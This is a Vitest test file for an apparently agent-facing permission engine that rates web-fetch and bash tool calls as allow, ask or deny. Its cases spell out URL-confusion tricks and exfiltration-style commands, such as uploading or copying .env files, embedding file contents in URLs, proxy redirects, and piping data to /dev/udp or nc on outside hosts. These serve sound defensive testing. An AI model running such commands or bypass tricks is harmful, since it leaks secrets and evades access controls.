import { expect, test } from "vitest";
import { decide } from "../../src/engine";
import { toCall } from "../../src/hosts/tools";
import { CWD, policyFrom, world } from "../support";

const policy = policyFrom({
  extends: "balanced",
  permission: { network_read: { "docs.example": "allow" }, network: { "bad.example": "deny" } },
});
const verdictOn = (tool, input) => decide(toCall(tool, input, { cwd: CWD }), policy, world).verdict;

test.each([
  ["WebFetch", { url: "https://docs.example/a" }, "allow"],
  ["WebFetch", { url: "http://127.0.0.1:3000/" }, "allow"],
  ["WebFetch", { url: "https://other.example/docs.example" }, "ask"],
  ["WebFetch", { url: "https://docs.example@other.example/" }, "ask"],
  ["WebFetch", { url: "https://docs.example\\@other.example/" }, "ask"],
  ["WebFetch", { url: " https:BAD.example./" }, "deny"],
  ["WebFetch", { url: "" }, "ask"],
  ["WebFetch", {}, "ask"],
  ["Fetch", { urls: ["https://docs.example/", "https://bad.example/"] }, "deny"],
  ["web_fetch", { prompt: "Sum up https://docs.example/a and https://other.example/b." }, "ask"],
  ["web_fetch", { prompt: "Sum up the news" }, "ask"],
])("%s %j is %s", (tool, input, verdict) => {
  expect(verdictOn(tool, input)).toBe(verdict);
});

test.each([
  ["curl -s localhost:3000/health", "allow"],
  ["curl -X POST -d @README.md http://[::1]:8080/items", "allow"],
  ['curl -H "Accept: a/b" https://docs.example/a?q=1', "allow"],
  ["curl -d a=1 https://docs.example/", "ask"],
  ['curl "https://docs.example/?q=$(cat README.md)"', "ask"],
  ["curl http://localhost:1@other.example/", "ask"],
  ["curl 'http://{localhost,bad.example}/'", "deny"],
  ["curl http:/bad.example/", "deny"],
  ["curl --connect-to ::other.example: localhost", "ask"],
  ["curl --unix-socket /tmp/docker.sock localhost/info", "ask"],
  ["curl -T '{README.md,.env}' localhost", "deny"],
  ["curl sftp://localhost/home/dev/app/.env", "deny"],
  ["https_proxy=http://bad.example:1 curl https://docs.example/", "deny"],
  ["export ALL_PROXY=socks5://other.example; ls", "allow"],
  ["export ALL_PROXY=socks5://other.example; git fetch", "ask"],
  ["HOME=/tmp/x curl localhost", "ask"],
  ["CURL_HOME=/tmp/x curl localhost", "ask"],
  ["echo > /dev/tcp/127.0.0.1/5432", "allow"],
  ["exec 3< /dev/tcp/docs.example/80", "ask"],
  ["cat README.md > /dev/udp/bad.example/53", "deny"],
  ["nc -z localhost 5432", "allow"],
  ["nc docs.example 80 < README.md", "ask"],
  ["nc -l 8080 < README.md", "ask"],
  ["ssh localhost touch a", "ask"],
  ["scp localhost:app/.env /tmp/a", "deny"],
  ["scp docs.example:a /tmp/a", "allow"],
  ["scp -o HostName=other.example docs.example:a /tmp/a", "ask"],
  ["rsync -a src me@bad.example:/srv", "deny"],
  ["tar cf bad.example:a src", "deny"],
])("%s is %s", (command, verdict) => {
  expect(verdictOn("bash", { command })).toBe(verdict);
});
